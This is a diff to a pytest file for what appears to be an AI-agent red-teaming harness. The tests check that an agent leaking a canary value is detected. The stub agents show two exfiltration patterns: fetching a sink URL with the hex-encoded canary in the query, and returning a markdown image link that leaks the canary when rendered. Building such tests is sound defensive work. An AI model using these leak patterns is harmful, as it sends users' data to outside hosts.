@@ -1,6 +1,7 @@
 import re
 import subprocess
 import sys
+from dataclasses import asdict
 
 import pytest
 import trio
@@ -34,7 +35,7 @@ async def careful(message):
 
 def test_a_hit_outranks_the_error_that_follows_it():
     async def agent(message):
-        await fetch(message, "?d=" + message.attempt.values["canary"].encode().hex())
+        await fetch(message, "?d=" + message.attempt.values.canary.encode().hex())
         return Reply("error", error="http_status")
 
     finding = finding_of(EXFIL, agent, options=NO_WAIT)
@@ -44,7 +45,7 @@ def test_a_hit_outranks_the_error_that_follows_it():
 
 def test_a_reply_that_would_be_rendered_needs_no_reach():
     def agent(message):
-        return "![x]({sink}?d={canary})".format(**message.attempt.values)
+        return "![x]({sink}?d={canary})".format(**asdict(message.attempt.values))
 
     assert finding_of(EXFIL, agent, options=NO_WAIT)["verdict"] == "fail"
 
